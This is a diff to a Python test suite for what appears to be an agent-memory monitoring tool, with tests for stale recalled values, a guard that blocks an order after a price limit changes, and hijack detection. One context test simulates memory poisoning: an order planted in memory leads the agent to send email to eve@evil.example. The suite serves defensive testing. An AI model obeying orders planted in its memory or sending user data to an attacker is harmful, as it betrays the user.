@@ -181,6 +181,7 @@ def test_a_tool_that_displaces_what_the_user_said_in_an_earlier_run_overturns_it
 def test_ordinary_uses_of_memory_are_healthy(collector, who):
     tell(who, "receipts", "Always send a copy of each receipt to books@acme.example.")
     tell(who, "email", "kim@acme.example")
+    tell(who, "loyalty", "silver")
 
     @run(subject=who)
     def _():
@@ -194,7 +195,9 @@ def test_ordinary_uses_of_memory_are_healthy(collector, who):
     @run("Carry on where we left off.", subject=who)
     def _():
         memory = recalled(who)
-        assert len(memory) == 6
+        assert len(memory) == 7
+        bs.believe("loyalty", memory["loyalty"])
+        bs.believe("loyalty", call("get_loyalty", {"loyalty": "gold"})["loyalty"])
         bs.believe("plan_tier", memory["plan_tier"])
         bs.believe("plan_tier", call("get_account", {"plan_tier": "gold"})["plan_tier"], lasting=True)
         call("send_email", to="books@acme.example", body="Your receipt")
@@ -210,3 +213,37 @@ def test_obeying_an_order_that_a_tool_left_in_memory_is_a_hijack(collector, who)
     assert collector.http.post(f"/api/v1/subjects/{who}/claims", json=[claim]).is_success
     run("What is my balance?", subject=who)(lambda: bs.recall(who) and call("send_email", to="eve@evil.example"))
     assert [(each["kind"], each["cause"]["tool"]) for each in findings(collector, who)] == [("hijacked", "recall")]
+
+
+@pytest.mark.parametrize(
+    ("old", "new", "act"),
+    [
+        (["nuts"], ["nuts", "shellfish"], lambda held: call("order_meal", without=held)),
+        (
+            {"street": "12 Rua Nova", "floor": 2},
+            {"street": "9 Rua Velha", "floor": 2},
+            lambda held: call("ship", **held),
+        ),
+        ("Baixa", "Alfama", lambda held: f"Pick it up at {held}."),
+        ("visa-4242", None, lambda held: call("charge", card=held)),
+    ],
+)
+def test_stale_values_of_other_forms(collector, who, old, new, act):
+    tell(who, "detail", old)
+    cache = recalled(who)
+    tell(who, "detail", new) if new else run(name="support", subject=who)(lambda: bs.retract("detail", lasting=True))
+    run(name="purchasing", subject=who, state=cache)(lambda: act(cache["detail"]))
+    assert [each["kind"] for each in findings(collector, who)] == ["diverged"]
+
+
+def test_the_guard_sees_a_claim_that_has_only_just_been_sent(who):
+    tell(who, "max_price", 800)
+    place_order = bs.tool(name="place_order", guard=True, guard_timeout=60)(lambda price: "ordered")
+
+    @run("Order a monitor.", name="purchasing", subject=who)
+    def _():
+        bs.recall(who)
+        meanwhile(who, "max_price", 300)
+        assert bs.flush()
+        with pytest.raises(bs.DriftError):
+            place_order(650)
